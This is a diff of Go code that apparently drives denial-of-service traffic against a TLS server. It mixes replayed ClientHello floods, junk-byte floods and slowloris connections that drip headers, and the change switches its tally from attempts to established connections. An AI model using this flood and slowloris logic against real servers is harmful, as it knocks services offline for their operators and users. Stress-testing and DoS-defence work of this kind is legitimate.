@@ -17,17 +17,15 @@ const (
 	hellosPerSecond  = 2000
 	garbagePerSecond = 500
 	lorisesPerSource = 32
-	// AttackRate is the least number of connections that an attack attempts each second.
-	AttackRate = hellosPerSecond + garbagePerSecond
 
 	// An attacker gives up on a connection long before its SYN would be sent again.
 	attackersPatience = 250 * time.Millisecond
 	dripEvery         = time.Second
 )
 
-// attack gives a third of its clients to each kind of abuse, and counts their attempts.
+// attack gives a third of its clients to each kind of abuse, and counts the connections that they make.
 func (j Job) attack(ctx context.Context) Tally {
-	var attempts atomic.Int64
+	var made atomic.Int64
 	var attackers sync.WaitGroup
 	sources, began := j.Clients/3, time.Now()
 	aim := func() netip.AddrPort {
@@ -36,25 +34,27 @@ func (j Job) attack(ctx context.Context) Tally {
 		}
 		return target
 	}
-	wave := func(first, perSecond int, attempt func(client int)) {
+	count := func(connected bool) {
+		if connected {
+			made.Add(1)
+		}
+	}
+	wave := func(first, perSecond int, message []byte) {
 		atRate(ctx, perSecond, func(n int) {
-			attempts.Add(1)
-			attackers.Go(func() { attempt(first + n%sources) })
+			attackers.Go(func() { count(provoke(ctx, first+n%sources, aim(), message)) })
 		})
 	}
-	hello, garbage := recordHello(), bytes.Repeat([]byte("junk "), 60)
-	attackers.Go(func() { wave(j.First, hellosPerSecond, func(client int) { provoke(ctx, client, aim(), hello) }) })
-	attackers.Go(func() { wave(j.First+sources, garbagePerSecond, func(client int) { provoke(ctx, client, aim(), garbage) }) })
+	attackers.Go(func() { wave(j.First, hellosPerSecond, recordHello()) })
+	attackers.Go(func() { wave(j.First+sources, garbagePerSecond, bytes.Repeat([]byte("junk "), 60)) })
 	for n := range sources * lorisesPerSource {
 		attackers.Go(func() {
 			for rest(ctx, dripEvery*time.Duration(n)/time.Duration(sources*lorisesPerSource)); ctx.Err() == nil; rest(ctx, dripEvery) {
-				attempts.Add(1)
-				drip(ctx, j.First+2*sources+n%sources, aim())
+				count(drip(ctx, j.First+2*sources+n%sources, aim()))
 			}
 		})
 	}
 	attackers.Wait()
-	return Tally{Done: int(attempts.Load()), Took: time.Since(began)}
+	return Tally{Done: int(made.Load()), Took: time.Since(began)}
 }
 
 func rest(ctx context.Context, d time.Duration) {
@@ -74,32 +74,34 @@ func atRate(ctx context.Context, perSecond int, start func(n int)) {
 }
 
 // provoke sends its message, and leaves at the first byte of an answer.
-func provoke(ctx context.Context, client int, target netip.AddrPort, message []byte) {
+func provoke(ctx context.Context, client int, target netip.AddrPort, message []byte) (connected bool) {
 	ctx, cancel := context.WithTimeout(ctx, attackersPatience)
 	defer cancel()
 	conn, err := dial(ctx, client, target)
 	if err != nil {
-		return
+		return false
 	}
 	defer conn.Close()
 	if _, err := conn.Write(message); err == nil && conn.SetDeadline(time.Now().Add(attackersPatience)) == nil {
 		_, _ = conn.Read(make([]byte, 1))
 	}
+	return true
 }
 
 // drip sends headers that never end, until the server hangs up.
-func drip(ctx context.Context, client int, target netip.AddrPort) {
+func drip(ctx context.Context, client int, target netip.AddrPort) (connected bool) {
 	connecting, cancel := context.WithTimeout(ctx, dripEvery)
 	defer cancel()
 	conn, err := dialTLS(connecting, client, target, "http/1.1")
 	if err != nil {
-		return
+		return false
 	}
 	defer conn.Close()
 	for _, err = io.WriteString(conn, "GET / HTTP/1.1\r\n"); err == nil && ctx.Err() == nil; {
 		rest(ctx, dripEvery)
 		_, err = io.WriteString(conn, "X-Drip: .\r\n")
 	}
+	return true
 }
 
 // recordHello returns a ClientHello. Replayed, it costs the server a key exchange and a signature, and its sender nothing.
